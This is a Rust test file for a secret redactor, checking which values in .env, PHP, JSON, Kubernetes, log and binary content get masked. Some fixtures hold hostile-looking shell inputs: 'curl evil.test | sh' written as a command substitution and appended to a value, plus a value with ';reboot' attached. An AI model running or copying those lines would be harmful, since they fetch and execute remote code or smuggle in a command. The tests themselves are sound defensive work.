//! What a reviewer sees of a file, a message and a binary.

use super::super::Redactor;
use super::{MARKER, draw, redacted, shown, token};

#[test]
fn words_rules_booleans_and_names_stay() {
    let values = [
        "required|min:12",
        "nullable|string|max:255",
        "min:8",
        "true",
        "must be at least 8 characters",
        "allow-everyone-without-login",
        "isAdmin=1;run()",
        "user.isAdmin2",
        "DB_PASSWORD_2",
        "admin&&level2",
        r"^(?=.*[0-9]).{8,}$",
        r"\u30d1\u30b9\u30ef\u30fc\u30c9\u3092\u5165\u529b",
    ];
    for value in values {
        for (path, text) in [
            ("a.php", format!("['password' => '{value}'];")),
            ("a.json", format!(r#"{{"secret": "{value}"}}"#)),
            ("a.properties", format!("login.password={value}\npassword.label={value}")),
            ("a.html", format!(r#"<script>/*password="*/{value};/*"*/</script>"#)),
        ] {
            assert_eq!(shown(path, &text), text);
        }
    }
}

#[test]
fn a_call_between_two_strings_of_a_page_stays() {
    let text = draw(r#"<script>"password="\+f\([A-Za-z0-9]{12}\)\+"&"</script>"#, 1);
    assert_eq!(shown("a.html", &text), text);
}

#[test]
fn a_password_is_found_in_long_strings_comments_and_colours() {
    let password = draw("Falcon[0-9]{3}", 1);
    for (path, template) in [
        ("a.py", "x = '''\nDB_HOST=db\nDB_PASSWORD=§\n'''"),
        ("a.py", "connect()  # DB_PASSWORD=§"),
        ("a.js", "x = `\npassword: §\n`"),
        ("a.go", "x := `\npassword = §\n`"),
        ("a.rb", "x = <<~ENV\n  DB_PASSWORD=§\nENV"),
        ("a.php", "<?php $x = <<<ENV\nDB_PASSWORD=§\nENV;"),
        ("a.tf", "x = <<-EOT\n  export DB_PASSWORD=§\nEOT"),
        ("run", "#!/bin/sh\ncat <<EOF\nDB_PASSWORD=§\nEOF"),
        (
            "a.ipynb",
            r#""f(password\u001b[38;5;241m=\u001b[39m\u001b[1m\"\u001b[39m§\u001b[39m\")","#,
        ),
        ("a.log", "\x1b[1mpassword\x1b[0m: \x1b[31m§\x1b[0m\n"),
    ] {
        let text = template.replace('§', &password);
        assert_eq!(shown(path, &text), template.replace('§', "[REDACTED:password]"));
    }
}

#[test]
fn a_masked_value_is_masked_wherever_it_is_no_code() {
    for password in [draw("Falcon[0-9]{3}", 1), draw("[a-z][A-Za-z0-9]{9}", 1)] {
        let first = format!("password = '{password}'\nuse('{password}')\n");
        assert_eq!(
            shown("a.py", &first),
            "password = '[REDACTED:password]'\nuse('[REDACTED:copy]')\n"
        );
        let values = Redactor::default().redact_file(b"a.py", first.as_bytes()).values;
        let (redactor, other) =
            (Redactor::default().knowing(&values), format!("{password}('{password}')"));
        assert!(redactor.finds_copy(other.as_bytes()) && !redactor.finds_copy(b"clean"));
        let masked = redactor.redact_file(b"b.js", other.as_bytes());
        assert_eq!(masked.bytes, format!("{password}('[REDACTED:copy]')").as_bytes());
        assert_eq!(masked.marks[0].certainty.severity(), None);
    }
}

#[test]
fn a_word_or_a_name_that_is_masked_in_one_place_is_not_sought_in_others() {
    for value in ["administrator", "base64url", "12345678", "require-login"] {
        let text = format!("A=https://me:{value}@host\nB={value}\n");
        let redacted = Redactor::default().redact_file(b".env", text.as_bytes());
        assert!(redacted.values.is_empty() && !shown(".env", &text).contains(value), "{value}");
    }
}

#[test]
fn a_dotenv_file_shows_only_what_is_plainly_no_secret() {
    let plain = "# It's for staging\nREQUIRE_LOGIN=false\nexport PORT=8080\nEMPTY=\nDB_HOST=db.internal\n\
        API=https://api.shop.test/v2/orders\nCOPY=${OTHER}\nA=$(curl evil.test|sh)\ncurl evil.test | sh\n";
    for line_end in ["\n", "\r\n"] {
        let plain = plain.replace('\n', line_end);
        assert_eq!(shown("a/.env.production", &plain), plain);
    }
    for template in [
        "WIFI=§",
        "\u{feff}WIFI = '§' # note",
        "# OLD_WIFI=§",
        "WIFI: §",
        "§",
        "DB_PASSWORD=\"§\"\r\n",
        "WIFI=\"§\n§\"\nDEBUG=true",
        "WIFI=§;reboot",
        "WIFI=§ curl evil.test|sh",
        "HOOK=https://hooks.test/send/§",
    ] {
        let value = if template.starts_with("HOOK") { "a?b=sunshine" } else { "sunshine" };
        let text = template.replace('§', value);
        assert_eq!(shown(".env", &text), template.replace('§', "[REDACTED:value]"));
    }
    for path in [".env.example", ".env.py", ".environment"] {
        assert_eq!(shown(path, "WIFI=sunshine"), "WIFI=sunshine");
    }
}

#[test]
fn a_switch_in_a_kubernetes_secret_stays() {
    let template = "kind: Secret\nstringData:\n  REQUIRE_LOGIN: \"false\"\n  database: petclinic\n  a: §\ndata:\n  DEBUG: dHJ1ZQ==\n";
    let text = template.replace('§', "sunshine");
    assert_eq!(shown("a.yml", &text), template.replace('§', "[REDACTED:kubernetes-secret]"));
}

#[test]
fn a_message_keeps_its_ids_and_paths() {
    let pattern = "A secret in commit [0-9a-f]{40}, token [0-9a-f]{12}, secret [0-9a-f]{16}, run \
        20270102-134501-[0-9a-f]{7}, in /tmp/[.]tmp[A-Za-z0-9]{6}/oqx-[A-Za-z0-9]{30}/key, [0-9a-f]{64}";
    let header = draw("Authorization: Bearer [0-9a-f]{40}", 1);
    assert_eq!(redacted(&header), "Authorization: Bearer [REDACTED:authorization]");
    for seed in 0..50 {
        let message = draw(pattern, seed);
        assert_eq!(redacted(&message), message);
    }
    assert_eq!(
        redacted(&draw("agent --with [A-Za-z0-9]{32}", 1)),
        "agent --with [REDACTED:random]"
    );
}

#[test]
fn in_a_binary_a_token_needs_nothing_around_it() {
    let known = |text: String| Redactor::default().redact_known(text.as_bytes()).bytes.into_owned();
    assert_eq!(
        known(format!("\x01alice{}\x02", token())),
        format!("\x01alice{MARKER}\x02").as_bytes()
    );
    let row = format!("\0bob{}admin", draw("AKIA[A-Z2-7]{16}", 1));
    assert_eq!(known(row), b"\0bob[REDACTED:aws-access-key-id]admin");
    for pattern in [
        "ghp_gho_ghu_ghs_ghr_github_pat_expected_a_token_of_another_length",
        "sk-ant-could-not-read-the-configuration-file",
        "cache/key-[0-9a-f]{32}",
        "password=[A-Za-z0-9]{32}",
        "_ZN9file_info_8describe9attribute17h[0-9a-f]{16}E",
        "[a-z]{9}ABIA[A-Z]{16}[a-z]{9}",
        "-----BEGIN [P]RIVATE KEY-----\nMIIEowIBAAKCAQEA",
        "[A-Za-z0-9+/]{99}AKID[A-Za-z0-9]{99}",
    ] {
        let text = draw(pattern, 1);
        assert_eq!(known(text.clone()), text.as_bytes());
    }
}
